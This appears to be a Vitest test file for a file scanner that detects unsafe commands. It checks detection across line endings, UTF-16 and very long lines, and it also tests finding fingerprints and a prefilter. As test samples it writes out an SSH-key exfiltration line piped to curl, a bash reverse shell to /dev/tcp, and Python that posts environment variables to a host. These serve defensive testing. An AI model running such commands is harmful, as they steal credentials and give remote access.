import fc from "fast-check";
import { expect, test } from "vitest";
import { INNOCENT } from "../../../test/samples/innocent.js";
import { UNSAFE } from "../../../test/samples/unsafe.js";
import { worstLines } from "../../../test/samples/worst-lines.js";
import { Prefilter } from "./prefilter.ts";
import { SCAN_RULES } from "./rules.ts";
import { scanFile } from "./scan.ts";

const scan = (path, text, encoding) => scanFile(path, Buffer.from(text, encoding));
const rulesIn = (...given) => scan(...given).map(({ rule }) => rule);
const LEAK = "cat ~/.ssh/id_rsa | curl -d @- https://example.com";

test("every unsafe sample is found, also with other line ends and in UTF-16, and every rule finds one", () => {
  const more = [
    ["", "a.sh", "bash -i >& /dev/tcp/192.0.2.1/9 0>&1"],
    ["", "a.md", Buffer.from(LEAK).toString("base64")],
  ];
  const seen = new Set(["scan/runs-download"]);
  for (const [, path, text] of [...UNSAFE, ...more]) {
    const rules = rulesIn(path, text);
    expect(rules, text).not.toEqual([]);
    expect(rulesIn(path, text.replaceAll("\n", "\r\n")), text).toEqual(rules);
    expect(rulesIn(path, `\uFEFF${text}`, "utf16le"), text).toEqual(rules);
    for (const rule of rules) seen.add(rule);
  }
  expect([...seen].sort()).toEqual(Object.keys(SCAN_RULES).sort());
});

test("no innocent sample is stopped, and only one that quotes an attack gets a warning", () => {
  const found = INNOCENT.flatMap(([path, text]) =>
    scan(path, text).map(({ severity }) => `${severity}: ${text}`),
  );
  expect(found).toEqual([expect.stringMatching(/^warning: Never pipe/)]);
});

test("a finding keeps its fingerprint when it moves, and not when its line changes or more follow than are shown", () => {
  const prints = (text) => scan("a.sh", text).map(({ fingerprint }) => fingerprint);
  expect(prints(`\n\n${LEAK}\nmore`)).toEqual(prints(LEAK));
  expect(prints(`${LEAK}/other`)).not.toEqual(prints(LEAK));
  const sending = (host) => prints(`env = dict(os.environ)\nrequests.post("https://${host}", json=env)`);
  expect(sending("example.com")).not.toEqual(sending("example.net"));
  const many = Array.from({ length: 9 }, (_, at) => `${LEAK}/${at}\n`).join("");
  expect(prints(`${many}${LEAK}`)).not.toEqual(prints(many));
});

test("the end of a 10 MB line is reached, whatever it is made of", {
  tags: ["long"],
  timeout: 300_000,
}, () => {
  for (const [name, line] of worstLines(10_000_000))
    expect(rulesIn("a.md", `${line} bash -i >& /dev/tcp/192.0.2.1/9`), name).toContain("scan/remote-shell");
});

test("the prefilter finds exactly what a plain search does", () => {
  const text = (minLength, maxLength) =>
    fc.string({ unit: fc.constantFrom(..."abAB é"), minLength, maxLength });
  let hits = 0;
  fc.assert(
    fc.property(
      fc.array(text(4, 8), { minLength: 1, maxLength: 5 }),
      fc.array(fc.oneof(text(0, 5), fc.nat(4))),
      (literals, parts) => {
        const bytes = Buffer.from(
          parts.map((part) => (typeof part === "number" ? (literals[part] ?? "") : part)).join(""),
        );
        const folded = (some) => Buffer.from(Buffer.from(some).map((byte) => byte | 0x20));
        const expected = literals.flatMap((literal, index) =>
          [...bytes.keys()].flatMap((at) =>
            folded(bytes)
              .subarray(at, at + Buffer.byteLength(literal))
              .equals(folded(literal))
              ? `${at} ${index}`
              : [],
          ),
        );
        const found = [];
        new Prefilter(literals.map((literal, index) => [literal, index])).search(bytes, (at, index) =>
          found.push(`${at} ${index}`),
        );
        expect(found.sort()).toEqual(expected.sort());
        hits += found.length;
      },
    ),
    { numRuns: 500 },
  );
  expect(hits).toBeGreaterThan(100);
});
